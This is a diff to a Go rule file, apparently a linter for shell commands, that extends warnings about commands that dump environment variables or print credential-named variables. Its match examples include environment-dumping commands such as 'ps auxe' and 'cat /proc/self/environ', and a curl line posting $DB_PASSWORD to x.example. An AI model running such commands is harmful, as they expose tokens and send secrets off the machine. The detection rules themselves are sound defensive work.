@@ -10,14 +10,14 @@ var (
 		ID: "environment.dump", Level: Warning,
 		Reason:  "prints every environment variable, tokens included",
 		Safer:   "print the one variable needed, as in printenv PATH",
-		Match:   []string{"env", "printenv | sort", "set", "declare -px", "cat /proc/self/environ", `node -e "console.log(process.env)"`},
-		NoMatch: []string{"env CI=1 make", "printenv PATH", "set -eu", "export A=1", "declare -f", "env -i"},
+		Match:   []string{"env", "printenv | sort", "set", "declare -px", "ps auxe", "cat /proc/self/environ", `node -e "console.log(process.env)"`},
+		NoMatch: []string{"env CI=1 make", "printenv PATH", "set -eu", "export A=1", "declare -f", "env -i", "ps -ef"},
 	})
 	environmentSecret = define(Rule{
 		ID: "environment.secret", Level: Warning,
-		Reason:  "prints a variable that is named like a credential",
+		Reason:  "prints or posts a variable that is named like a credential",
 		Safer:   `test that it is set, as in [ -n "$NAME" ]`,
-		Match:   []string{"echo $AWS_SECRET_ACCESS_KEY", "printenv GITHUB_TOKEN"},
+		Match:   []string{"echo $AWS_SECRET_ACCESS_KEY", "printenv GITHUB_TOKEN", `curl -d "$DB_PASSWORD" x.example`},
 		NoMatch: []string{`echo "${API_KEY:+set}"`, `echo "$NPM_TOKEN" | docker login --password-stdin`, "echo $MAX_TOKENS"},
 	})
 )
@@ -43,6 +43,11 @@ func init() {
 		}
 	}})
 	describe("local readonly", program{})
+	describe("ps", program{valued: "-o -p -u -U -C -O --sort --format", passive: true, effect: func(c *call) {
+		if style := c.operand(0); strings.Contains(style, "e") && strings.Trim(style, "aefuwx") == "" {
+			dumpEnvironment(c)
+		}
+	}})
 }
 
 func dumpEnvironment(c *call) {
